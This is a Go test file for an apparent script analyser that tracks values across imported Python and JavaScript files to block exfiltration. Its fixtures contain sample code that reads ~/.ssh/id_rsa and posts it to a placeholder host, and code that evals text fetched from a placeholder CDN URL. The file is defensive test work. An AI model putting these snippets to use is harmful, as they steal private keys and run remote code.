package script

import (
	"strings"
	"testing"
)

func TestValuesAreFollowedBetweenFiles(t *testing.T) {
	const (
		keys   = "import os\nKEYS = open(os.path.expanduser('~/.ssh/id_rsa')).read()\n"
		sender = "import requests\ndef send(body):\n    requests.post('https://in.example.invalid', data=body)\n"
		runs   = "eval(await (await fetch(URL)).text());\n"
		url    = "'https://cdn.example.invalid/x'"
	)
	for name, c := range map[string]struct {
		language Language
		text     string
		files    map[string]string
		want     string
	}{
		"a name":             {Python, "from keys import KEYS\n" + sender + "send(KEYS)", map[string]string{"keys.py": keys}, "block"},
		"a module's member":  {Python, "import lib.keys as k\n" + sender + "send(k.KEYS)", map[string]string{"lib/keys.py": keys}, "block"},
		"a relative module":  {Python, "from . import net\n" + keys + "net.send(KEYS)", map[string]string{"net.py": sender}, "block"},
		"through a third":    {Python, "from lib.a import send\n" + keys + "send(KEYS)", map[string]string{"lib/a.py": "from .b import send", "lib/b.py": sender}, "block"},
		"harmless data":      {Python, "from net import send\nsend('hello')", map[string]string{"net.py": sender}, "pass"},
		"a module's own":     {Python, "import net", map[string]string{"net.py": keys + sender + "send(KEYS)"}, "pass"},
		"a circle":           {Python, "import a\nprint(a.x)", map[string]string{"a.py": "import b\nx = b.x", "b.py": "import a\nx = a.x"}, "pass"},
		"module.exports":     {JavaScript, "const { URL } = require('./c');\n" + runs, map[string]string{"c.js": "module.exports = { URL: " + url + " };"}, "block"},
		"one export":         {JavaScript, "const URL = require('./c').at;\n" + runs, map[string]string{"c.js": "exports.at = " + url + ";"}, "block"},
		"export const":       {JavaScript, "import { URL } from './c.js';\n" + runs, map[string]string{"c.ts": "export const URL = " + url + ";"}, "block"},
		"JSON":               {JavaScript, "const { URL } = require('./c.json');\n" + runs, map[string]string{"c.json": `{"URL": "https://cdn.example.invalid/x"}`}, "block"},
		"a file that is not": {JavaScript, "const { URL } = require('./c');\n" + runs, nil, "flag"},
		"a library's name":   {Python, "import requests\n" + keys + "requests.post('https://in.example.invalid', data=KEYS)", map[string]string{"requests.py": "x = 1"}, "block"},
	} {
		result := Folder(c.files).Read("main", c.language, c.text)
		if got := verdictOf(result); got != c.want || result.Unread != "" {
			t.Errorf("%s: got %s, want %s%s", name, got, c.want, describe(result))
		}
		checkResult(t, c.text, result)
	}
}

func TestASmallScriptIsNotFollowedIntoALargeFile(t *testing.T) {
	const runs = "const { URL } = require('./c');\neval(await (await fetch(URL)).text());\n"
	filler := strings.Repeat("\n// filler", 2000)
	folder := Folder{"c.js": "exports.URL = 'https://cdn.example.invalid/x';" + filler}
	for text, want := range map[string]string{runs: "flag", runs + filler: "block"} {
		if got := verdictOf(folder.Read("main.js", JavaScript, text)); got != want {
			t.Errorf("%d bytes: got %s, want %s", len(text), got, want)
		}
	}
}
